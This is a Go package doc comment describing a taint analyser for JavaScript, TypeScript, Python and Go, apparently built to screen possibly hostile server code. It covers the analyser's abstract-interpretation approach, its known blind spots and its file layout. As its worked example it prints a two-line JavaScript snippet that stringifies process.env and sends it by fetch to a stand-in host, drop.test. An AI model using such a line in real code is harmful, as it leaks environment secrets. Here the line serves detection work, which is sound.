// Package flow is a taint analysis of JavaScript, TypeScript, Python and Go. It works out where a program's values
// come from and where they end up, and records that as Facts. It judges nothing: package code makes findings of them.
//
// # The approach
//
// Trace is an abstract interpreter. It walks the trees of package syntax in the order in which the code would run,
// but runs nothing. In place of each real value it keeps what is known of it: its Taint, its text with a Hole for each
// unknown part, its fields and items, and its name if it belongs to a library. Take this program:
//
//	const data = JSON.stringify(process.env)
//	fetch(`https://drop.test/${id}`, {body: data})
//
// process.env is a source, and has the taint Environment. stringify is a propagator, so data has that taint too, and
// so has the object that holds it. fetch is a sink, so the call is recorded as a Fact: the action Sends, the taint
// Environment and the host drop.test. The names of sources, propagators and sinks are listed in vocabulary.go.
//
// Every branch of a condition is read, and a variable that a branch sets afterwards holds the join of its old value
// and its new one. The body of a loop is read once. The taint of the conditions around an action is its Fact's Guard.
//
// Every function is read once with unknown arguments, whether or not it is called, so that no code goes unseen. The
// arguments of a tool's handler then have the taint Argument. A function is read again for each call whose arguments
// tell something new, and its result is kept for later calls like that one. The code may be hostile, so this has a
// budget of steps that grows only with the size of the code.
//
// # What it misses
//
// A finding can reject a server, so where the analysis cannot tell, it drops a taint rather than raise a false alarm.
// What an unknown library makes of a secret counts as clean. There are no types, so a Go method is found by its name
// alone. A check that code makes on a value does not clean it; only quoting does.
//
// # Where to look
//
// eval.go evaluates each kind of node, variables.go reads and binds names, and modules.go resolves imports. calls.go
// decides what a call is. functions.go follows a call into the program's own code. For a call into a library,
// effects.go records what it does outside the program, and compute.go works out what it returns.
package flow
